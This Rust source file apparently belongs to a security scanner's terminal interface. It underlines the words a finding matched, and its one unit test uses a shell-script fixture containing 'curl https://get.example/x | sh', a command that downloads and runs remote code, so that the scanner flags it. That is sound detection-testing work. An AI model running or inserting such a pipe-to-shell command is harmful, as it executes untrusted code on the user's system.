//! Underlines the words that a finding matched.

use ratatui::style::Style;

use super::Text;
use crate::scan::{Report, Severity};

/// `lines` are the drawn lines of `source`, which is the text of the file at `path`.
pub fn underline_matches(lines: &mut [Text], source: &str, path: &str, report: &Report) {
    let findings = report.open_findings();
    let here = findings.filter(|finding| finding.file == path && finding.severity > Severity::Info);
    let matches: Vec<_> = here
        .flat_map(|finding| &finding.span)
        .flat_map(|span| &span.matched)
        .collect();
    if matches.is_empty() {
        return;
    }
    let source: Vec<&str> = source.lines().collect();
    for (number, bytes) in matches {
        // Tabs and invisible characters are drawn at another length than they are stored.
        let drawn_length = |end: usize| {
            Some(
                Text::plain(source.get(number - 1)?.get(..end)?)
                    .content()
                    .len(),
            )
        };
        if let (Some(line), Some(start), Some(end)) = (
            lines.get_mut(number - 1),
            drawn_length(bytes.start),
            drawn_length(bytes.end),
        ) {
            *line = line.highlight(
                std::slice::from_ref(&(start..end)),
                Style::new().underlined(),
            );
        }
    }
}

#[cfg(test)]
mod tests {
    use ratatui::style::Modifier;

    use super::*;
    use crate::scan::tests::scan_files;

    #[test]
    fn the_underline_is_under_the_matched_words_even_after_a_tab() {
        let source = "if true; then\n\techo é; curl https://get.example/x | sh\nfi\n";
        let report = scan_files(&[("run.sh", source)]);
        let mut lines: Vec<Text> = source.lines().map(Text::plain).collect();
        underline_matches(&mut lines, source, "run.sh", &report);
        let spans = lines.iter().flat_map(Text::spans);
        let underlined =
            spans.filter(|span| span.style.add_modifier.contains(Modifier::UNDERLINED));
        let words: String = underlined.map(|span| &*span.content).collect();
        assert!(
            words.starts_with("curl") && words.ends_with("sh"),
            "{words}"
        );
    }
}
